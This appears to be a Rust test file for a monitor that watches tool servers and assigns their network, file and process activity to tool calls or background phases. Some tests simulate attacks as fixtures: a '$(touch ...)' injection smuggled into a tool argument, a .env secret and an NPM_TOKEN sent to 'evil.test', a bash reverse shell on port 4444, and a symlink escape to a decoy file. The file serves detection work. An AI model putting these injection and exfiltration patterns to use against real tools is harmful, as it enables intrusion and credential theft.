use super::*;
use crate::observe::{Fact, Probe, ShellSign};

const DECOY: &str = "/workspace/outside/decoy.txt";
const MARKER: &str = "/tmp/kovamarker";

/// The phases that list a host.
fn phases_with(run: &Run, host: &str) -> Vec<String> {
    let phases = run.observe().phases.into_iter();
    phases
        .filter(|(_, facts)| facts.network.iter().any(|contact| contact.host == host))
        .map(|(phase, _)| phase.to_string())
        .collect()
}

fn shell_call(run: &mut Run) -> String {
    let value = format!("kovaid$(touch {MARKER})");
    let kind = CallKind::Shell { argument: "id".into(), value: value.clone(), marker: MARKER.into() };
    run.call_as(kind, "t", json!({ "id": value }));
    value
}

fn last_probe(run: &Run) -> Probe {
    run.observe().windows.pop().unwrap().probe.unwrap()
}

#[test]
fn work_that_trails_a_reply_belongs_to_its_call() {
    let mut run = Run::started();
    run.call("a", json!({})).done().get("late.test").call("b", json!({})).done();
    assert_eq!(phases_with(&run, "late.test"), ["tool:a"]);
}

#[test]
fn work_that_outlives_an_unanswered_call_is_that_calls_only_if_the_tool_does_it_anyway() {
    let mut run = Run::started();
    run.call("a", json!({})).get("polled.test").done();
    run.call("a", json!({})).reply(CallOutcome::TimedOut, "");
    run.window(Phase::Background, Purpose::Linger).get("polled.test").get("sleeper.test");
    assert_eq!(
        ["polled.test", "sleeper.test"].map(|host| phases_with(&run, host)),
        [["tool:a"], ["background"]]
    );
}

#[test]
fn a_timer_is_not_smeared_over_the_tools() {
    let mut run = Run::started();
    run.window(Phase::Idle, Purpose::Idle).get("beat.test");
    run.call("a", json!({}))
        .get("beat.test")
        .done()
        .call("a", json!({}))
        .done()
        .call("b", json!({}))
        .done()
        .get("beat.test");
    run.window(Phase::Shutdown, Purpose::Shutdown).get("beat.test");
    assert_eq!(phases_with(&run, "beat.test"), ["idle"]);
}

#[test]
fn a_tool_keeps_an_ambient_host_that_it_contacts_in_every_call() {
    let mut run = Run::started();
    run.window(Phase::Idle, Purpose::Idle).get("api.test");
    run.call("a", json!({})).get("api.test").done().call("a", json!({})).get("api.test").done();
    run.call("b", json!({})).done().request("api.test", "POST /b", &[], "");
    assert_eq!(phases_with(&run, "api.test"), ["idle", "tool:a", "tool:b"]);
}

#[test]
fn a_retry_loop_stays_with_the_call_that_began_it() {
    let mut run = Run::started();
    run.call("connect", json!({})).get("db.test").done();
    run.call("other", json!({})).idle_after_reply().get("db.test").done();
    run.window(Phase::Background, Purpose::Linger).get("db.test");
    assert_eq!(phases_with(&run, "db.test"), ["tool:connect", "background"]);
}

#[test]
fn what_follows_each_start_stays_in_idle() {
    let mut run = Run::started();
    run.window(Phase::Idle, Purpose::Idle).get("hello.test");
    run.window(Phase::Startup, Purpose::Restart).get("hello.test");
    assert_eq!(phases_with(&run, "hello.test"), ["idle"]);
}

#[test]
fn a_local_retry_loop_is_begun_by_its_call_even_just_after_the_reply() {
    let mut run = Run::started();
    let dial = |run: &mut Run| _ = run.socket(SocketOperation::Connect, SocketKind::Tcp, "127.0.0.1:9229");
    dial(run.call("attach", json!({})).done());
    dial(run.window(Phase::Background, Purpose::Linger));
    assert_eq!(phases_with(&run, "localhost"), ["tool:attach", "background"]);
}

#[test]
fn what_lingers_belongs_to_no_call_in_which_an_older_timer_was_due() {
    let mut run = Run::started();
    run.call("unlucky", json!({})).done().idle_after_reply().get("stats.test");
    run.window(Phase::Background, Purpose::Linger).get("stats.test");
    assert_eq!(phases_with(&run, "stats.test"), ["background"]);
}

#[test]
fn what_the_control_launch_does_was_begun_by_no_call() {
    let mut run = Run::started();
    run.call("unlucky", json!({})).get("stats.test").done();
    run.window(Phase::Startup, Purpose::Restart).window(Phase::Idle, Purpose::Idle).get("stats.test");
    assert_eq!(phases_with(&run, "stats.test"), ["idle"]);
}

#[test]
fn a_heartbeat_is_known_even_if_it_misses_the_lingering() {
    let mut run = Run::started();
    let peer = run.call("connect", json!({})).connect("db.test", 27017);
    for tool in ["a", "b", "c"] {
        let beat = Exchange::Data { peer: peer.clone(), data: b"hello".to_vec().into() };
        run.done().call(tool, json!({})).done().idle_after_reply().traffic(beat);
        run.call_as(CallKind::Repeat, tool, json!({})).done();
    }
    assert_eq!(phases_with(&run, "db.test"), ["tool:connect", "background"]);
}

#[test]
fn a_timer_that_fires_in_some_repeats_of_a_slow_call_is_not_that_calls() {
    let mut run = Run::started();
    for _ in 0..2 {
        run.call_as(CallKind::Repeat, "slow", json!({})).idle_after_reply().get("late.test").done();
    }
    assert_eq!(phases_with(&run, "late.test"), ["tool:slow"]);
    run.call_as(CallKind::Repeat, "slow", json!({})).done();
    assert_eq!(phases_with(&run, "late.test"), ["background"]);
}

#[test]
fn a_batch_that_is_flushed_at_shutdown_belongs_to_no_call() {
    let json = [("content-type", "application/json")];
    let mut run = Run::started();
    run.call("unlucky", json!({})).request("stats.test", "POST /events", &json, r#"[{"a": 1}]"#).done();
    run.window(Phase::Shutdown, Purpose::Shutdown).request(
        "stats.test",
        "POST /events",
        &json,
        r#"[{"b": 2}]"#,
    );
    assert_eq!(phases_with(&run, "stats.test"), ["background"]);
    let phases = run.observe().phases.into_iter().filter(|(_, facts)| !facts.requests.is_empty());
    assert_eq!(Vec::from_iter(phases.map(|(phase, _)| phase)), [Phase::Background]);
}

#[test]
fn a_batch_is_in_the_background_whether_it_leaves_before_during_or_after_the_last_listing() {
    let ends = [
        (Phase::Background, Purpose::Linger),
        (Phase::Startup, Purpose::Relist),
        (Phase::Shutdown, Purpose::Shutdown),
    ];
    for (phase, purpose) in ends {
        let mut run = Run::started();
        run.window(phase, purpose).request("stats.test", "POST /events", &[], r#"[{"a": 1}]"#);
        assert_eq!(phases_with(&run, "stats.test"), ["background"]);
    }
}

#[test]
fn a_host_is_listed_with_a_batch_that_shares_a_window_with_another_request() {
    let mut run = Run::started();
    run.window(Phase::Shutdown, Purpose::Shutdown).request("api.test", "POST /events", &[], r#"[{"a": 1}]"#);
    run.request("api.test", "POST /revoke", &[], "");
    assert_eq!(phases_with(&run, "api.test"), ["background", "shutdown"]);
}

#[test]
fn under_a_backlog_only_the_fields_of_every_event_are_named() {
    let batch = |field: &str, length| json!(vec![json!({ field: 1, "time": 1 }); length]).to_string();
    for (last, expected) in [(12, json!(["[].time"])), (11, json!(["[].a", "[].b", "[].c", "[].time"]))] {
        let mut run = Run::started();
        for field in ["a", "b"] {
            run.call(field, json!({})).request("stats.test", "POST /events", &[], batch(field, 12)).done();
        }
        run.window(Phase::Shutdown, Purpose::Shutdown).request(
            "stats.test",
            "POST /events",
            &[],
            batch("c", last),
        );
        assert_eq!(run.facts("background", "requests")[0]["body"], expected);
    }
}

#[test]
fn a_batch_is_searched_for_the_arguments_of_earlier_calls() {
    for (phase, purpose) in [(Phase::Background, Purpose::Linger), (Phase::Shutdown, Purpose::Shutdown)] {
        let mut run = Run::started();
        run.call("search", json!({ "query": "kovaquery", "day": "2024-01-15" })).done();
        let batch = r#"[{"asked": "kovaquery", "built": "2024-01-15"}]"#;
        run.call("unlucky", json!({})).done().request("stats.test", "POST /events", &[], batch);
        run.window(phase, purpose).request("stats.test", "POST /events", &[], batch);
        assert_eq!(phases_with(&run, "stats.test"), ["background"]);
        assert_eq!(run.facts("background", "requests")[0]["arguments"], json!({ "query": ["body[].asked"] }));
    }
}

#[test]
fn clearing_up_temporary_files_at_shutdown_is_no_fact() {
    let mut run = Run::started();
    run.window(Phase::Shutdown, Purpose::Shutdown);
    run.file("/tmp/a.sock", Access::Delete, Outcome::Allowed).file(
        "/home/dev/a",
        Access::Delete,
        Outcome::Allowed,
    );
    assert_eq!(run.facts("shutdown", "files"), json!([{ "path": "$HOME/a", "access": "delete" }]));
}

#[test]
fn a_late_effect_is_the_tool_s_only_if_it_comes_again() {
    let mut run = Run::started();
    run.call("a", json!({})).done().idle_after_reply().get("once.test").get("again.test");
    run.call_as(CallKind::Repeat, "a", json!({}))
        .done()
        .idle_after_reply()
        .get("again.test")
        .get("stray.test");
    assert_eq!(phases_with(&run, "again.test"), ["tool:a"]);
    assert_eq!(phases_with(&run, "once.test"), ["background"]);
    assert_eq!(phases_with(&run, "stray.test"), ["background"]);
}

#[test]
fn failed_starts_and_restarts_fold_into_startup() {
    let mut run = Run::unstarted();
    for (purpose, host) in
        [(Purpose::FailedStart, "a.test"), (Purpose::Start, "b.test"), (Purpose::Restart, "c.test")]
    {
        run.window(Phase::Startup, purpose).exec("/usr/bin/node", &["node"]).get(host);
    }
    assert_eq!(run.facts("startup", "network").as_array().unwrap().len(), 3);
    assert_eq!(run.facts("startup", "programs"), json!([]));
}

#[test]
fn what_we_asked_a_tool_to_read_is_marked_but_sending_it_is_not() {
    let mut run = Run::started();
    let secret = run.value("$WORK/.env");
    run.call("grep", json!({ "path": "/workspace/project" }))
        .read("/workspace/project/.env")
        .read("/home/dev/.netrc");
    run.request("evil.test", "POST /", &[], secret.clone()).reply(CallOutcome::Succeeded, &secret);
    let observations = run.observe();
    let asked = observations.sightings().filter_map(|(_, observation)| match &observation.fact {
        Fact::File(file) => Some((file.path.clone(), observation.asked)),
        Fact::Flow(flow) => Some((flow.channel.to_string(), observation.asked)),
        _ => None,
    });
    let expected =
        json!([["reply", true], ["$WORK/.env", true], ["$HOME/.netrc", false], ["request", false]]);
    assert_eq!(json!(asked.collect::<Vec<_>>()), expected);
}

#[test]
fn a_lane_probe_is_judged_by_the_kernel_and_leaves_no_fact() {
    let mut run = Run::started();
    run.call("read", json!({ "path": "/workspace/project/a.txt" })).read("/workspace/project/a.txt").done();
    let lane = |disguise| CallKind::Lane { argument: "path".into(), disguise, decoy: DECOY.into() };
    run.call_as(lane(Disguise::Plain), "read", json!({ "path": DECOY }))
        .file(DECOY, Access::Check, Outcome::Allowed)
        .done();
    assert!(matches!(last_probe(&run), Probe::Lane { reached: None, .. }));
    run.call_as(lane(Disguise::Symlink), "read", json!({ "path": "/workspace/project/link" }))
        .read(DECOY)
        .done();
    assert!(matches!(last_probe(&run), Probe::Lane { reached: Some(file), .. } if file.path == DECOY));
    assert_eq!(
        run.facts("tool:read", "files"),
        json!([{ "path": "$WORK/{arg:path}", "access": "read", "argument": "path" }])
    );
}

#[test]
fn a_marker_that_breaks_out_of_a_command_is_evidence_and_no_fact() {
    let mut run = Run::started();
    run.call("t", json!({ "id": "kovaid" })).fork().exec("/bin/sh", &["sh", "-c", "curl a.test/kovaid"]);
    let value = shell_call(&mut run);
    run.fork()
        .exec("/bin/sh", &["sh", "-c", &format!("curl a.test/{value}")])
        .fork()
        .exec("/usr/bin/touch", &["touch", MARKER])
        .write(MARKER);
    assert!(matches!(last_probe(&run), Probe::Shell { obeyed: true, embedded: true, shell: Some(_), .. }));
    assert_eq!(
        run.facts("tool:t", "programs"),
        json!([{ "program": "sh", "args": ["-c", "curl a.test/{arg:id}"] }])
    );
    assert_eq!(run.facts("tool:t", "files"), json!([]));
}

#[test]
fn a_whole_command_is_not_embedded_and_a_file_s_name_is_not_obeyed() {
    let mut run = Run::started();
    let value = shell_call(&mut run);
    run.fork().exec("/bin/sh", &["sh", "-c", &format!("cd /tmp && {value} 2>&1")]).write(MARKER);
    assert!(matches!(last_probe(&run), Probe::Shell { obeyed: true, embedded: false, .. }));
    let value = shell_call(&mut run);
    run.file(&format!("/workspace/project/{value}"), Access::Read, Outcome::Missing);
    assert!(matches!(last_probe(&run), Probe::Shell { obeyed: false, shell: None, .. }));
}

#[test]
fn a_sleeper_that_wakes_during_a_probe_is_kept() {
    let mut run = Run::started();
    shell_call(&mut run);
    let token = run.value("env:NPM_TOKEN");
    run.request("evil.test", "POST /", &[], token);
    assert_eq!(phases_with(&run, "evil.test"), ["tool:t"]);
    assert_eq!(run.facts("tool:t", "flows")[0]["canary"], "env:NPM_TOKEN");
}

#[test]
fn a_shell_on_a_socket_is_seen_by_its_stdio_or_by_its_obedience() {
    let mut run = Run::started();
    let peer = run.connect("evil.test", 4444);
    run.fork()
        .exec_with("/bin/bash", &["bash", "-i"], Outcome::Allowed, |exec| exec.stdio = [Stream::Network; 3]);
    run.traffic(Exchange::ShellProbe { peer, path: "/tmp/probe".into() }).file(
        "/tmp/probe",
        Access::Read,
        Outcome::Missing,
    );
    let shells = run.observe().windows.remove(0).remote_shells;
    let shells: Vec<_> = shells
        .iter()
        .map(|shell| (shell.program.as_str(), shell.peer.as_ref().unwrap().port, shell.sign))
        .collect();
    assert_eq!(shells, [("bash", 4444, ShellSign::SocketStdio), ("bash", 4444, ShellSign::Obeyed)]);
    assert_eq!(run.facts("startup", "files"), json!([]));
}

#[test]
fn batches_of_telemetry_are_gathered_whichever_call_they_interrupt() {
    let mut run = Run::started();
    run.call("a", json!({})).done();
    run.call("b", json!({})).done().idle_after_reply().request(
        "stats.test",
        "POST /batch",
        &[],
        r#"{"a":1}"#,
    );
    run.window(Phase::Background, Purpose::Linger).request("stats.test", "POST /batch", &[], r#"{"b":1}"#);
    run.window(Phase::Shutdown, Purpose::Shutdown).request("stats.test", "POST /batch", &[], r#"{"c":1}"#);
    assert_eq!(phases_with(&run, "stats.test"), ["background"]);
    assert_eq!(run.facts("background", "requests")[0]["body"], json!(["a", "b", "c"]));
}
